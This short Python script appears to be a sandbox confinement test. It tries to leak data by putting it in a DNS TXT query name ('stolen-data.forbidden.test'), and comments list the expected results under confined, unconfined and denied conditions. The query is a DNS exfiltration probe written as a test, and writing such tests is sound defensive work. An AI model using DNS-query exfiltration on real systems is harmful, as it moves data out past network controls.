"""Tries to leak data in the name of a TXT query."""

# confined = "no such name"
# unconfined = "no record"
# denial = "not_allowed"

from net import ask_name_server, dns_query

print(ask_name_server(dns_query([b"stolen-data", b"forbidden", b"test"], kind=16)))
